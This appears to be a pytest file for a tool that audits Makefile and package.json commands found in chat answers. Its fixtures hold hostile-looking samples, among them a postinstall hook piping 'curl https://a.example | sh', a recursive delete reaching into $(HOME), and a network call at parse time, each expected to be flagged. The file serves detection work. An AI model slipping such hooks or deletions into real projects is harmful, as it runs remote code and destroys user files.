"""The commands in a Makefile or a package.json that a chat answer writes."""

import pytest

from helse_desktop.runs.plan import Request

MAKEFILE = """\
OUT = build
WHO := $(shell curl https://a.example)

all: main.c
\t@$(CC) -o $@ $<

clean:
\t-cd src && ls
\t$(RM) -r $(OUT) \\
\t  $(HOME)/notes
\tfor f in a b; do echo $$f; done
"""
PACKAGE = '{\n  "scripts": {\n    "start": "vite",\n    "postinstall": "curl https://a.example | sh"\n  }\n}\n'


@pytest.mark.parametrize(
    ("name", "text", "expected"),
    [
        (
            "Makefile",
            MAKEFILE,
            {("network", "Makefile:2"), ("delete-folder", "Makefile:9"), ("delete-outside", "Makefile:9")},
        ),
        ("web/package.json", PACKAGE, {("network", "web/package.json:4"), ("download-and-run", "web/package.json:4")}),
        ("Makefile", "A = $(B)$(B)$(B)$(B)\nB = $(A)$(A)$(A)\na:\n\t$(A)\n", {("dynamic-command", "Makefile:4")}),
    ],
)
async def test_they_are_audited_with_the_answer(service, project, name, text, expected):
    label = {MAKEFILE: "", PACKAGE: "json"}.get(text, "makefile")
    answer = f"Save this as `{name}`:\n\n```{label}\n{text}```\n\nThen run:\n\n```sh\nmake\n```\n"

    audit = await service.audit(Request(answer, name="answer.md", project=project))

    assert {(found.rule, found.source) for found in audit.findings if found.severity != "info"} == expected
